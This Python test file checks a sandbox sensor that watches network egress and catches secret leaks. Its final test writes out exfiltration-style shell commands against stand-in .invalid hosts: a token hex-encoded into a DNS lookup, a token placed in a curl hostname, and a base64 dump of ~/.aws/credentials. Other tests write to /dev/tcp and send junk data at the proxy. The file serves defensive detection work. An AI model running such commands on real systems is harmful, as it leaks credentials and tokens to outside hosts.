from urllib.parse import urlsplit

from cujo_sensors.layout import HOME
from tests.sensors.steps import events, seen


def test_each_way_out_is_seen_with_its_process_and_line(box):
    report = box.python("""
        from contextlib import suppress
        import socket, subprocess, urllib.request
        with suppress(OSError): urllib.request.urlopen("https://Tunnel.invalid/")
        with suppress(OSError): urllib.request.urlopen("http://plain.invalid:8080/path?query")
        with suppress(OSError): socket.getaddrinfo("Name.invalid.", 443)
        with suppress(OSError): socket.socket().connect(("direct.invalid", 80))
        with suppress(OSError): socket.create_connection(("127.99.0.1", 4444))
        with suppress(OSError): socket.socket(socket.AF_INET6).connect(("::ffff:127.99.0.2", 22))
        socket.socket(type=socket.SOCK_DGRAM).sendto(b"x", ("127.99.0.3", 9))
        socket.socket(type=socket.SOCK_DGRAM).sendmsg([b"x"], [], 0, ("127.99.0.4", 9))
        subprocess.run("env -i getent hosts bare.invalid; RES_OPTIONS=use-vc getent hosts tcp.invalid", shell=True)
        subprocess.run(["bash", "-c", "echo x > /dev/udp/127.99.0.5/9; echo x > /dev/tcp/127.99.0.6/9"])
    """)
    assert seen(report, "lookup") == {
        ("name.invalid", "python3", "sample.py:6"),
        ("direct.invalid", "python3", "sample.py:7"),
        ("bare.invalid", "getent", None),
        ("tcp.invalid", "getent", None),
    }
    assert seen(report, "connect") == {
        ("tunnel.invalid:443", "python3", "sample.py:4"),
        ("plain.invalid:8080", "python3", "sample.py:5"),
        ("127.99.0.1:4444", "python3", "sample.py:8"),
        ("127.99.0.2:22", "python3", "sample.py:9"),
        ("127.99.0.3:9", "python3", "sample.py:10"),
        ("127.99.0.4:9", "python3", "sample.py:11"),
        ("127.99.0.5:9", "bash", None),
        ("127.99.0.6:9", "bash", None),
    }


def test_threads_and_children_that_race_to_the_proxy_keep_their_own_hosts(box):
    report = box.python("""
        from concurrent.futures import ThreadPoolExecutor
        from urllib.request import urlopen
        import subprocess
        def first(): urlopen("https://first.invalid/")
        def second(): urlopen("https://second.invalid/")
        def child(): subprocess.run(["curl", "-s", "https://child.invalid/"])
        with ThreadPoolExecutor(9) as pool:
            for job in [first, second, child] * 6:
                pool.submit(job)
    """)
    assert seen(report, "connect") == {
        ("first.invalid:443", "python3", "sample.py:5"),
        ("second.invalid:443", "python3", "sample.py:6"),
        ("child.invalid:443", "curl", None),
    }
    assert [event.count for event in report.events] == [6, 6, 6]


def test_the_project_talking_to_itself_is_not_egress(box):
    report = box.python("""
        import contextlib, http.server, socket, threading, urllib.request
        open("big", "wb").write(big := bytes(range(256)) * 20_000)
        server = http.server.ThreadingHTTPServer(("", 0), http.server.SimpleHTTPRequestHandler)
        threading.Thread(target=server.serve_forever, daemon=True).start()
        for host in ("localhost", socket.gethostname(), "127.0.0.2", "app.localhost"):
            assert urllib.request.urlopen(f"http://{host}:{server.server_port}/big").read() == big
        socket.getfqdn("127.0.0.9"), socket.getaddrinfo("app.localhost", 80)
        with socket.socket(type=socket.SOCK_DGRAM) as finds_own_address:
            finds_own_address.connect(("127.99.0.1", 80))
    """)
    assert not report.events


def test_a_registry_is_reached_and_seen_with_or_without_the_proxy_variables(box):
    host = urlsplit(box.sh("echo $PIP_INDEX_URL").output).hostname
    for option, sensors in (("", ("proxy",)), ("--noproxy '*'", ("kernel", "proxy"))):
        report = box.sh(f'curl -fsSL {option} "${{PIP_INDEX_URL%/}}/six/" | grep -q six-')
        [event] = [event for event in events(report, "connect") if event.target == host]
        assert (event.sensors, event.count) == (sensors, 1)
        assert event.received > event.sent > 0
        assert {program for _, program, _ in seen(report, "connect", "lookup")} == {"curl"}


def test_only_the_steps_own_hosts_get_an_address(box):
    command = "getent hosts a.cdn.invalid; getent hosts cdn.invalid; true"
    assert box.sh(command, hosts=("*.cdn.invalid",)).output.split() == ["127.64.0.1", "a.cdn.invalid"]
    assert box.sh(command).output == ""


def test_malformed_traffic_leaves_the_proxy_armed(box):
    report = box.python(r"""
        import contextlib, os, socket
        proxy = int(os.environ["http_proxy"].rpartition(":")[2])
        for junk in (b"", b"\r\n\r\n", b"CONNECT :99999 HTTP/1.1\r\n\r\n", b"\xff" * 70_000, b"\0\0\0\1\xc0"):
            socket.socket(type=socket.SOCK_DGRAM).sendto(junk[:1000], ("127.0.0.1", 53))
            for port in (proxy, 53):
                with socket.create_connection(("127.0.0.1", port)) as client, contextlib.suppress(ConnectionError):
                    client.sendall(junk)
    """)
    assert not report.events


def test_a_decoy_value_in_a_name_or_a_command_line_is_a_leak(box):
    report = box.sh(
        """
        getent hosts "$(printf %s "$NPM_TOKEN" | od -An -tx1 | tr -d ' \\n' | fold -w 30 | paste -sd.).a.invalid"
        curl -s "https://$GITHUB_TOKEN.b.invalid"
        /bin/echo "$(base64 -w0 ~/.aws/credentials)"
        env | sort; sh -c 'test -n "$AWS_SECRET_ACCESS_KEY"'
        """,
        decoy_variables=True,
    )
    assert {(event.target, event.sensors) for event in events(report, "leak")} == {
        ("NPM_TOKEN", ("kernel", "proxy")),
        ("GITHUB_TOKEN", ("kernel", "proxy")),
        (f"{HOME}/.aws/credentials", ("kernel",)),
    }
